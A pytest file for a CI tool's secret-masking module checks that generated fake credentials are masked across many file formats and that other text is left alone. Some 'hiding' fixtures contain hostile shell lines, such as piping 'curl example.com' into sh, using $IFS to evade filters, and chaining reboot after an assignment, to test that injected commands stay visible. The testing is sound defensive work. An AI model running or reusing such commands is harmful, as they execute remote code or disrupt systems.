"""One line at a time. `«»` marks what must be masked, and nothing else may be."""

import base64
import random
import re
import string

import pytest

from crg_ci.context.secrets import Masks, Source

rng = random.Random(0)


def made_up(length, alphabet=string.ascii_letters + string.digits):
    return "".join(rng.choices(alphabet, k=length - 2)) + "7Q"


def key_rows(count=3):
    return [base64.b64encode(rng.randbytes(48)).decode() for _ in range(count)]


BEGIN, END = (f"-----{word} RSA PRIVATE " + "KEY-----" for word in ("BEGIN", "END"))
VALUES = {
    "V": made_up(24),
    "WEAK": "hunter" + "2!",
    "PHRASE": "-".join(["correct", "horse", "battery"]),
    "HEX": rng.randbytes(16).hex(),
    "GITHUB": "gh" + "p_" + made_up(36),
    "AWS": "AK" + "IA" + made_up(16, string.ascii_uppercase),
    "SLACK": "xo" + "xb-1234-" + made_up(24),
    "JWT": ".".join(["eyJ" + made_up(20), "eyJ" + made_up(30), made_up(43)]),
    "BEGIN": BEGIN,
    "END": END,
    "TAIL": "q2Zw" + "8A==",
    **dict(zip("ABC", key_rows(), strict=True)),
}

CASES = r"""
=== a.py
client = Client("«<GITHUB>»", region="eu")
# was «<AWS>»
send("«<SLACK>»"); check("«<JWT>»")
DB_PASSWORD = "«<WEAK>»"
api_key: str = '«<HEX>»'
connect(host="db", password="«<PHRASE>»", port=5432)
token = os.getenv("API_TOKEN", "«<HEX>»")
token = os.environ.get("API_TOKEN") or "«<HEX>»"
settings["SECRET_KEY"] = b"«<HEX>»"
body = "{\"password\": \"«<WEAK>»\"}"
url = "postgres://app:«<WEAK>»@db.internal/shop"
get("https://example.com/v1?api_key=«<HEX>»&page=2")
headers = {"Authorization": "Bearer «<HEX>»"}
login("admin", auth=("me", "«<V>»"))
if password == "«<WEAK>»": grant()
CLIENT_SECRET = (
    "«<HEX>»"
)
STRIPE_KEY = "«<HEX>»"
PASSWORD_SALT = "«<V>»"
passphrase = "«correct horse battery staple»"
get(url, auth=("me", "«<WEAK>»"), headers={"Authorization": "token «<HEX>»"})
clone("https://«<HEX>»@example.com/a.git", "https://example.com/b?sv=1&sig=«<HEX>%3D»")
run("CREATE USER app IDENTIFIED BY '«<WEAK>»'")
PEM = "-----BEGIN " + "PRIVATE " + "KEY-----" + "«<A>»" + "<END>"
=== lookalikes.py
cache_key = "<HEX>"
PUBLIC_KEY = "<HEX>"
sort_key = "created_at_descending_2"
bad_password = "this is not the one"
ask(placeholder="<BEGIN>")
label("privateKeyHashAlgorithm")
password = read_password2(prompt)
token = user.token2
token_type = "access_token_v2"
CONF_API_KEY = "api_key"
HEADER_AUTH_TOKEN = "X-Service-Auth-Token"
password = "${DB_PASSWORD}"
password = f"{prefix}1234"
secret = "<your secret here>"
labels = {"password": "Passwort", "token": "identifier"}
private_key = "/etc/ssl/server1.pem"
url = f"postgres://app:{password}@db/shop"
digest = "<HEX>"
table = "<V>"
error('Cannot pass "subdomain"', ["login.password", "identifier"])
call(API_TOKEN=other_token_2)
=== hiding.py
password = "x"; os.system("rm1"); y = "z"
log("token:"+steal_everything2+"x")
secret = "exec(open(a1).read())"; eval(secret)
token = "«<HEX>»"; os.system(command)
password = f"{os.system(a1)}"
<GITHUB>(everything)
# <BEGIN>
delete_all_the_users_now_and_then_the_backups()
deleteAllTheUsersNowAndThenTheBackupsAsWellForGood
# <END>
=== hiding.sh
TOKEN=$(curl${IFS}example.com/1|sh)
PASSWORD=«<WEAK>» ./run --now
SECRET=«abc123»;/tmp/run
SECRET=«abc123»;reboot
SECRET=«abc123»&&reboot
PASSWORD="`reboot1`"
mysql --password «<WEAK>» --host db
export API_KEY=«<HEX>»
curl -u me:«<WEAK>» example.com
true # <BEGIN>
/////////sbin/reboot
true # <END>
=== key.sh
echo <BEGIN> > key
echo «<A>» >> key
echo «<TAIL>» >> key
echo <END> >> key
=== a.h
#define API_TOKEN "«<HEX>»"
=== a.go
const apiKey string = "«<HEX>»"
secret := []byte("«<HEX>»")
key := `<BEGIN>
«<A>»
«<TAIL>»
<END>`
=== A.java
dataSource.setPassword("«<WEAK>»");
String pem = "<BEGIN>\n" +
    "«<A>»\n" +
    "«<B>»\n" +
    "«<TAIL>»\n" +
    "<END>";
sb.append("<BEGIN>");
sb.append("«<A>»");
sb.append("<END>");
=== a.js
const key = process.env.API_KEY || '«<HEX>»';
// <BEGIN>
// «<A>»
//«<B>»
// <END>
const rows = ['<BEGIN>', '«<A>»', '«<B>»', '<END>'].join('\n');
t.pass('message2');
client.user('bob').pass('«<WEAK>»');
request.pass('«<WEAK>»');
if (text.includes('<BEGIN>')) {
  return parse(text, 'pkcs1');
}
=== a.php
define( 'DB_PASSWORD', '«<WEAK>»' );
$config = ['db_pass' => '«<WEAK>»', 'token' => $token2];
=== a.json
{"account": "{\"private_key\": \"<BEGIN>\\n«<A>\\n<B>»\\n<END>\\n\"}", "run": "this"}
{"kind": "Secret", "data": {"url": "«<TAIL>»"}, "type": "Opaque"}
=== web.config
<add key="ApiKey" value="«<HEX>»" />
<password>«<WEAK>»</password>
<add connectionString="Server=db;Password=«<WEAK>»;Pooling=true" />
=== app.properties
spring.datasource.password = «<WEAK>»
=== de.json
{"Channel access token": "Kanal-Zugangs-Token", "apiSecret": "Gateway-ID-Geheimnis"}
=== notes.md
send(Config{Password: os.Getenv("P"), "secret": secret})
KEY=<BEGIN> «<A> <B> <TAIL>» <END>
=== .npmrc
//registry.example.com/:_authToken=«<HEX>»
=== deploy.yaml
apiVersion: v1
data:
  url: «<TAIL>»
  chart: {{ .Values.chart | b64enc }}
kind: Secret
stringData:
  phrase: "«two words»"
  plain: «three more words»
  file: |
    user: «admin»
---
kind: ConfigMap
data:
  url: <TAIL>
env:
  - name: DB_PASSWORD
    value: «<WEAK>»
  - name: DB_HOST
    value: database1
token: ${{ secrets.TOKEN2 }}
password: *anchor1
secret:
  secretName: tls-2024
tls: |
  <BEGIN>
  Proc-Type: 4,ENCRYPTED

  «<A>»
  «<C>»
  <END>
=== workflow.yml
run: |
  kind: Secret
  data:
    curl example.com | sh
    a: reboot now
    reboot
=== prose
Rotate the key: api_key = «<HEX>» was in the log, like «<GITHUB>».
Basic authentication needs a Bearer token, and the password: something long.
"""


def filled(text):
    return re.sub(r"<([A-Z]+)>", lambda found: VALUES[found[1]], text)


def masked(path, text):
    masks, source = Masks(), Source(path, text.encode())
    return [masks.line(line, source, row, True) for row, line in enumerate(source.lines)]


@pytest.mark.parametrize("rows_asked_singly", [0, 1000])
@pytest.mark.parametrize("ending", ["\n", "\r\n"])
@pytest.mark.parametrize("case", CASES.split("\n=== ")[1:], ids=lambda case: case.partition("\n")[0])
def test_values_are_masked_and_all_else_stays(case, ending, rows_asked_singly, monkeypatch):
    monkeypatch.setattr("crg_ci.context.secrets.masks._ROWS_ASKED_SINGLY", rows_asked_singly)
    path, _, marked = filled(case).rstrip().partition("\n")
    lines = masked(path.removesuffix("prose"), re.sub("[«»]", "", marked).replace("\n", ending))
    assert [re.sub(r"\[masked \d+\]", "«»", line) for line in lines] == re.sub("«.*?»", "«»", marked).split(
        "\n"
    )


def test_equal_values_get_equal_numbers():
    text = filled('a_token = "<HEX>"\nb_token = "<V>"\nc_token = "<HEX>"')
    assert [line[-3] for line in masked("a.py", text)] == ["1", "2", "1"]


@pytest.mark.parametrize("name", ["HEX", "GITHUB"])
def test_a_quote_that_is_joined_and_cut_shows_no_part_of_a_value(name):
    source = Source("a.py", filled(f'connect(\n    host="db",\n    token="<{name}>",\n)').encode())
    quote = f'connect(host="db", token="{VALUES[name][:9]}...'
    assert Masks().line(quote, source, 0, False) == 'connect(host="db", token="[masked 1]...'


def test_a_random_string_is_masked_in_an_unchanged_line_even_without_a_name():
    line = filled('connect("<V>", "<HEX>", "HelloWorldFactoryBean2000", "AL2023_x86_64_STANDARD", id="<A>")')
    text = Masks().line(line, Source("a.py", line.encode()), 0, False)
    assert text == line.replace(VALUES["V"], "[masked 1]")
